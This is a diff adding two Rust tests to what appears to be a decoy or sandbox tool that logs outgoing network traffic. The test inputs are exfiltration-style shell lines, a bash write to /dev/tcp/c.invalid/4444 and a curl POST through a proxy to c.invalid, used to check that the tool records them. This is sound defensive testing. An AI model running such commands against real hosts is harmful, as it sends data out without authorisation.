@@ -111,3 +111,24 @@ fn learning_makes_no_request_to_the_decoy_real() {
         learned.stdout
     );
 }
+
+#[test]
+fn what_is_sent_just_before_the_end_is_recorded() {
+    for ending in ["exit", "kill -9 $$"].repeat(5) {
+        let scratch = Scratch::new();
+        _ = scratch
+            .run(DECOY, ["bash", "-c", &format!("printf last >/dev/tcp/c.invalid/4444; {ending}")])
+            .output();
+        assert_eq!(lines(&scratch.events_of("payload"), &["host", "data"]), ["c.invalid:4444 last"]);
+    }
+}
+
+#[test]
+fn it_plays_a_proxy_and_the_site_behind() {
+    let scratch = Scratch::new();
+    scratch.sh(DECOY, "curl -sSx http://p.invalid:8080 -d hidden https://c.invalid/u").output().success();
+    assert_eq!(
+        lines(&scratch.events_of("request"), &["method", "url", "bytes_sent"]),
+        ["CONNECT c.invalid:443 0", "POST https://c.invalid/u 6"]
+    );
+}
